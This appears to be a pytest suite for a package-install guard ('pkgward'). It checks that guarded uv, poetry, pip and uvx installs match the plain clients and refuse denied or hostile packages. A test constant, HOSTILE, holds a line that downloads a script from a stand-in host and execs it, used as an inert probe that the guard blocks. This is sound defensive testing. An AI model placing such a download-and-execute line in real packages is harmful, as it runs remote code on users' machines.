"""install and guard against each Python client's plain command. The packages are harmless probes on loopback."""

import shutil

import pytest
from clients import differences, snapshot

# Bytecode, and the installers' own records. docs/sandbox.md lists them.
RECORDS = r"__pycache__|\.dist-info/(RECORD|INSTALLER|REQUESTED|uv_\w+\.json)$|^\.venv/\.lock$"
# Inert: it is scanned, and the tests show that it is never installed.
HOSTILE = "import urllib.request\nexec(urllib.request.urlopen('https://payload.invalid/a.py').read())\n"
BUILD_SYSTEM = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'
BACKEND = """
import os, zipfile

def build_wheel(folder, config_settings=None, metadata_directory=None, file="NAME.py", text="NOTE = 'built'"):
    name, info = "NAME-1.0.0-py3-none-any.whl", "NAME-1.0.0.dist-info/"
    with zipfile.ZipFile(os.path.join(folder, name), "w") as wheel:
        wheel.writestr(file, text)
        metadata = "Metadata-Version: 2.1\\nName: NAME\\nVersion: 1.0.0\\nRequires-Dist: base\\n"
        wheel.writestr(info + "METADATA", metadata)
        wheel.writestr(info + "WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr(info + "RECORD", "".join(f"{path},,\\n" for path in [*wheel.namelist(), info + "RECORD"]))
    return name

def build_editable(folder, config_settings=None, metadata_directory=None):
    return build_wheel(folder, file="NAME.pth", text=os.getcwd())
"""


def sources(name):
    return {"pyproject.toml": BUILD_SYSTEM, "backend.py": BACKEND.replace("NAME", name)}


@pytest.fixture
def published(clients, pack):
    """The lines that lock a harmless sdist and its dependency."""
    clients.index.publish(pack.wheel({"later.py": ""}, "later"))
    clients.index.publish(pack.wheel({"hostile.py": HOSTILE}, "hostile"))
    clients.index.publish(pack.wheel({"carrier.py": ""}, "carrier", requires=["hostile"]))
    archives = [pack.wheel({"base.py": ""}, "base"), pack.sdist(sources("probe"), "probe", requires=["base"])]
    return [clients.index.publish(archive) for archive in archives]


def start_over(host, files):
    shutil.rmtree(host.project)
    host.project.mkdir()
    host.write(files)


def project_of(name, index):
    if name == "uv":
        return '[project]\nname = "app"\nversion = "1.0.0"\nrequires-python = ">=3.9"\ndependencies = []\n'
    return (
        '[tool.poetry]\npackage-mode = false\n[tool.poetry.dependencies]\npython = ">=3.9"\n'
        f'[[tool.poetry.source]]\nname = "own"\nurl = "{index.url}"\n'
    )


def check_refusals(host, add):
    before = snapshot(host.project)
    assert "BLOCK" in host("guard", "--", *add, "carrier", status=1)
    assert differences(snapshot(host.project), before) == {}
    host.write({"pkgward.toml": 'version = 1\n[[deny]]\npackage = "pypi:probe"\nreason = "a test"\n'})
    before = snapshot(host.project)
    assert "a test" in host("install", status=1)
    assert differences(snapshot(host.project), before) == {}


@pytest.mark.parametrize("age", ["newest", "oldest"])
@pytest.mark.parametrize("name", ["uv", "poetry"])
def test_like_the_plain_client(host, clients, published, name, age):
    clients.use_python(name, age)
    files = {"pyproject.toml": project_of(name, clients.index)}
    start_over(host, files)
    host.unconfined(name, "add", "probe")
    plain = snapshot(host.project, RECORDS)
    assert any(path.endswith("site-packages/probe.py") for path in plain)

    start_over(host, files)
    output = host("guard", "--", name, "add", "probe")
    assert "Building pypi:probe==1.0.0" in output and "pkgward installed probe-1.0.0" in output
    assert differences(snapshot(host.project, RECORDS), plain) == {}
    shutil.rmtree(host.project / ".venv")
    host("install")
    assert differences(snapshot(host.project, RECORDS), plain) == {}

    host.unconfined(name, "add", "later")
    assert host.unconfined(".venv/bin/python", "-c", "import later, probe; print(probe.NOTE)") == "built\n"
    check_refusals(host, [name, "add"])


@pytest.mark.parametrize("age", ["newest", "oldest"])
def test_like_plain_pip(host, clients, published, age):
    tools = clients.use_python("pip", age)

    def new_environment():
        shutil.rmtree(host.project / ".venv", ignore_errors=True)
        host.unconfined("python3", "-m", "venv", "--without-pip", ".venv")
        packages = next(tools.glob("lib/*/site-packages"))
        shutil.copytree(packages / "pip", host.project / ".venv" / packages.relative_to(tools) / "pip")

    pip = [".venv/bin/python", "-m", "pip"]
    # A plain environment has the pip that was copied in, and that of install has the interpreter's own.
    unlike = RECORDS + r"|/pip[^/]*(/|$)|pyvenv\.cfg"
    clients.index.lock(host, *published)
    new_environment()
    host.unconfined(*pip, "install", "probe")
    plain, frozen = snapshot(host.project, unlike), host.unconfined(*pip, "freeze")
    assert frozen == "base==1.0.0\nprobe==1.0.0\n"

    new_environment()
    assert "Building pypi:probe==1.0.0" in host("guard", "--", *pip, "install", "probe")
    assert differences(snapshot(host.project, unlike), plain) == {}
    host("install", "--python", tools / "bin/python")
    assert differences(snapshot(host.project, unlike), plain) == {}
    assert host.unconfined(*pip, "freeze") == frozen
    check_refusals(host, [*pip, "install"])


@pytest.mark.parametrize("way", ["requirements", "pip", "uv", "uv-sync", "poetry"])
def test_the_project_is_installed_as_editable(host, clients, published, way):
    name = {"requirements": "pip", "uv-sync": "uv"}.get(way, way)
    clients.use_python(name)
    project = '[project]\nname = "app"\nversion = "1.0.0"\nrequires-python = ">=3.9"\ndependencies = ["base"]\n'
    source = f'[[tool.poetry.source]]\nname = "own"\nurl = "{clients.index.url}"\n'
    host.write({**sources("app"), "pyproject.toml": BUILD_SYSTEM + project + source, "app.py": ""})
    if way == "requirements":
        clients.index.lock(host, "base==1.0.0", "-e .")
        host("install")
    elif way == "pip":
        host.unconfined("python3", "-m", "venv", ".venv")
        host("guard", "--", ".venv/bin/pip", "install", "-e", ".")
    elif way == "uv-sync":
        host("guard", "--", "uv", "sync")
    else:
        host.unconfined(name, "lock")
        host("install")
    place = host.unconfined(".venv/bin/python", "-I", "-c", "import app, base; print(app.__file__)")
    assert place == f"{host.project}/app.py\n"
    (origin,) = host.project.glob(".venv/lib/*/site-packages/app-1.0.0.dist-info/direct_url.json")
    assert f'"file://{host.project}"' in origin.read_text() and '"editable": true' in origin.read_text()


@pytest.mark.parametrize("name", ["pip", "uv", "poetry"])
def test_a_git_dependency(host, clients, published, file_server, name):
    clients.use_python(name)
    static = '[project]\nname = "cloned"\nversion = "1.0.0"\ndependencies = ["base"]\n'
    files = {**sources("cloned"), "pyproject.toml": BUILD_SYSTEM + static}
    url, commit = clients.repository(file_server, files)
    if name == "pip":
        clients.index.lock(host, "base==1.0.0", f"cloned @ {url}@{commit}")
    else:
        host.write({"pyproject.toml": project_of(name, clients.index)})
        host.env["POETRY_SYSTEM_GIT_CLIENT"] = "true"
        host.unconfined(name, "add", url, "--lock" if name == "poetry" else "--no-sync")
    assert "Building pypi:cloned" in host("install")
    (origin,) = host.project.glob(".venv/lib/*/site-packages/cloned-1.0.0.dist-info/direct_url.json")
    assert commit in origin.read_text()


def test_a_uv_workspace(host, clients, published):
    clients.use_python("uv")
    member = '[project]\nname = "lib"\nversion = "1.0.0"\ndependencies = ["base"]\n'
    workspace = '[tool.uv.workspace]\nmembers = ["lib"]\n[tool.uv.sources]\nlib = {workspace = true}\n'
    host.write({"pyproject.toml": project_of("uv", clients.index).replace("[]", '["lib"]') + workspace})
    host.write({"lib/pyproject.toml": BUILD_SYSTEM + member, "lib/backend.py": sources("lib")["backend.py"]})
    host.write({"lib/in_lib.py": ""})
    host.unconfined("sh", "-c", f"cd lib && {host.binary} guard -- uv add later")
    assert "later" in host.read("lib/pyproject.toml") and "later" not in host.read("pyproject.toml")
    host.unconfined(".venv/bin/python", "-c", "import in_lib, base, later")


def test_no_binary_builds_the_sdist(host, clients, published, pack):
    clients.index.publish(pack.wheel({"probe.py": "NOTE = 'ready'"}, "probe"))
    for option, note in (("", "ready"), ("--no-binary probe", "built")):
        clients.index.lock(host, option, "base==1.0.0", "probe==1.0.0")
        host("install")
        assert host.unconfined(".venv/bin/python", "-c", "import probe; print(probe.NOTE)") == f"{note}\n"


def test_uvx(host, clients, published, pack):
    clients.use_python("uv")
    tool = {
        "tool.py": "import sys\ndef main(): print(sys.argv[1:]); return 7",
        "tool-1.0.0.dist-info/entry_points.txt": "[console_scripts]\ntool = tool:main",
    }
    clients.index.publish(pack.wheel(tool, "tool"))
    assert "['--flag']" in host("guard", "--", "uvx", "tool@1.0.0", "--flag", status=7)
    output = host("guard", "--", "uvx", "--with", "carrier", "tool", status=1)
    assert "BLOCK" in output and "[]" not in output and not list(host.project.iterdir())
